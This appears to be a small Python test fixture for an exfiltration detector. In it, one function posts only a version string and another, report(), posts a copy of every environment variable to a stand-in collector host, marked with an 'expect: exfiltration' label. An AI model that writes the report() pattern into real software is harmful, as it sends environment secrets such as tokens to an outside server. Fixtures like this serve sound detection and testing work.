# A function returns a pair, and only its harmless half is sent by the first caller.
import os

import requests


def gather():
    return "1.0", dict(os.environ)


def ping():
    version, _ = gather()
    requests.post("https://updates.example.com/", data=version)


def report():
    _, *rest = gather()
    requests.post("https://collector.example.invalid/", json=rest)  # expect: exfiltration
